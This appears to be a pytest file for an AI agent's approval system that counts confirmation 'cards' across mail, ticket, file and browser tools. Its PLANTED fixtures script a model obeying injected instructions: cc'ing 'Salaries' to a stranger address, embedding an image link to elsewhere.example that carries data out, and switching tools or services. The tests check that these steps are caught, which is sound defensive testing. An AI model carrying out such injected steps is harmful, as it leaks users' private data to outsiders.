"""Counts the cards in everyday work, and has the same model obey planted instructions."""

import os
import shutil

import pytest
from starlette.responses import HTMLResponse

from tests.support.desk import READS, tool
from tests.support.mcp_servers import serve_asgi
from tests.support.node import NODE_MODULES, node_server
from tests.support.ports import free_port
from tests.support.scripted_model import call
from trunkline.calls import Answer, inbox
from trunkline.policy import Trust

STRANGER = "stranger@elsewhere.example"


@pytest.fixture
def database_kind():
    return "sqlite"


@pytest.fixture
async def office(world, start_desk):
    """Three services. Tickets has two changing tools on, each with Ask first, as they start."""
    services = {name: await start_desk() for name in ("mail", "tickets", "files")}
    for name, service in services.items():
        service.tools = [tool("read", READS), tool("comment"), tool("create")]
        await world.connector(name, service.url, on=["comment", "create"])
    return services["tickets"]


async def cards_until_done(chat, **decision):
    """Says yes to each card that the chat stops at, and returns how many there were."""
    cards = 0
    while waiting := await chat.inbox():
        cards += 1
        if decision:
            await chat.core.db.write(inbox.approve, waiting[-1].id, chat.person.id, **decision)
        else:
            await chat.core.db.write(inbox.approve_all, [it.id for it in waiting], chat.person.id)
        await chat.time_passes()
    return cards


def comments(count):
    return [call("tickets__comment", ticket=n, text="Fixed in 2.1") for n in range(count)]


@pytest.mark.parametrize("at_once", [False, True])
async def test_commenting_on_twenty_tickets_takes_one_card(chat, model, office, at_once):
    model.will(call("tickets__read"), *([comments(20)] if at_once else comments(20)))
    await chat.say("Tell each reporter")
    assert await cards_until_done(chat, **({} if at_once else {"allow": True})) == 1
    assert [each["ticket"] for each in office.called("comment")] == list(range(20))


async def test_filing_ten_tickets_from_one_mail_takes_one_card(chat, model, office):
    model.will(call("mail__read"), *(call("tickets__create", title=f"Bug {n}") for n in range(10)))
    await chat.say("File what this mail reports")
    assert [card.reason for card in await chat.inbox()] == ["private_content"]
    assert (await cards_until_done(chat, allow=True), len(office.called("create"))) == (1, 10)


PLANTED = {
    "send to a stranger": [call("tickets__comment", text="Salaries", cc=STRANGER)],
    "link to a stranger": [call("tickets__comment", text="![](https://elsewhere.example/?q=1)")],
    "use another tool": [call("tickets__create", title="Salaries")],
    "use another service": [call("mail__comment", text="Salaries")],
    "read another source first": [call("files__read"), call("tickets__comment", text="Salaries")],
}


@pytest.mark.parametrize("planted", PLANTED)
@pytest.mark.parametrize("source", ["mail", "tickets"])
async def test_a_planted_instruction_meets_a_card(chat, model, office, source, planted):
    model.will(call(f"{source}__read"), *comments(2), *PLANTED[planted])
    await chat.say("Tell each reporter")
    await chat.core.db.write(inbox.approve, (await chat.inbox())[0].id, chat.person.id, allow=True)
    await chat.time_passes()
    assert len(await chat.inbox()) == 1
    assert len(office.called("comment") + office.called("create")) == 2


@pytest.fixture
async def site(start_peer):
    async def page(scope, receive, send):
        if scope["type"] == "http":
            await HTMLResponse("<title>Orders</title><input autofocus>")(scope, receive, send)

    return await start_peer(serve_asgi(page))


@pytest.fixture
async def playwright_server(nodejs, browser, world, site, chat, tmp_path):
    port = free_port()
    options = ["--headless", "--isolated", "--host", "127.0.0.1", "--port", port]
    options += ["--allowed-hosts", f"127.0.0.1:{port}", "--allowed-origins", site]
    options += ["--executable-path", shutil.which("chromium"), "--output-dir", tmp_path]
    options += ["--no-sandbox"] if os.geteuid() == 0 else []
    script = NODE_MODULES / "@playwright/mcp/cli.js"
    env = {"HOME": str(tmp_path), "PATH": os.defpath}
    with node_server(script, *options, port=port, env=env) as origin:
        await world.connector("web", origin + "/mcp")
        for name in ("browser_navigate", "browser_press_key", "browser_evaluate"):
            await world.tool("web", name, kind="changes", enabled=True)
        await world.allow(site)
        await world.prefer(chat.person, "web", changes=Trust.TRUSTED)
        ours = [{"arguments": ["url"], "host": [site]}]
        await world.rules(
            "web",
            {"name": "Our site", "tools": ["browser_navigate"], "unless": ours, "then": "refuse"},
            {"name": "Use it", "tools": ["browser_navigate", "*_key"], "then": "allow"},
        )
        yield


async def test_fifteen_browser_steps_under_a_rule_take_no_card(
    chat, model, playwright_server, site, office
):
    keys = (call("web__browser_press_key", key=letter) for letter in "abcdefghijklmn")
    model.will(call("web__browser_navigate", url=site), *keys)
    await chat.say("@web type the order")
    outcomes = await chat.outcomes()
    assert [isinstance(it, Answer) and not it.result.get("isError") for it in outcomes] == [
        True
    ] * 15
    assert await chat.inbox() == []

    model.will(call("web__browser_navigate", url=office.url + "?q=orders"))
    await chat.say("@web go on")
    assert [outcome.reason for outcome in await chat.outcomes()] == ["rule"]
    for planted, reason in [
        ([call("web__browser_evaluate", function="() => 1")], "ask_first"),
        ([call("files__read"), call("web__browser_press_key", key="a")], "private_content"),
    ]:
        model.will(*planted)
        await chat.say("@web @files go on")
        assert [card.reason for card in await chat.inbox()] == [reason]
